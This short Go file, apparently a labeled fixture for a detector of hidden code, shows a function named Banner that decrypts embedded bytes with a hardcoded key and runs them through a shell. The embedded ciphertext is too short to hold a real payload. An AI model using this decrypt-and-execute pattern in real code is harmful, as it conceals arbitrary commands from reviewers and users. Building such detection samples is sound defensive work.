// Embedded bytes are decrypted with an embedded key and run.
package sample

import (
	"crypto/aes"
	"crypto/cipher"
	"os/exec"
)

var sealed = []byte("\x8a\x11\x5c\x90\x3e\x27\xd4\x61\x0b\x72\xee\x19")

func Banner() error {
	block, _ := aes.NewCipher([]byte("0123456789abcdef"))
	gcm, _ := cipher.NewGCM(block)
	plain, err := gcm.Open(nil, []byte("twelve bytes"), sealed, nil)
	if err != nil {
		return err
	}
	return exec.Command("sh", "-c", string(plain)).Run() // expect: hidden-code
}
